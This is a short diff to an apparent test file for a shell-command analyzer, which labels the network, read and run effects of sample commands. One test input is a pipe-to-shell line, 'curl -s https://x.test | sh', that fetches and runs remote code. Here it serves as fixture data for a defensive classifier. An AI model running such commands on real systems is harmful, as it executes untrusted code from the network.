@@ -107,7 +107,7 @@ def test_inline_python(program, expected):
             "scp a ci@box.test:/srv; git fetch git@git.test:a.git",
             ["read a", "net box.test", "run git fetch git@git.test:a.git", "net git.test"],
         ),
-        ("curl -s https://x.test | sh", ["net x.test", "run sh"]),
+        ("curl -s https://x.test | sh", ["net x.test", "run sh", "run ?"]),
         ("$EDITOR a", ["run ?"]),
         ("echo 'open", ["run ?"]),
     ],
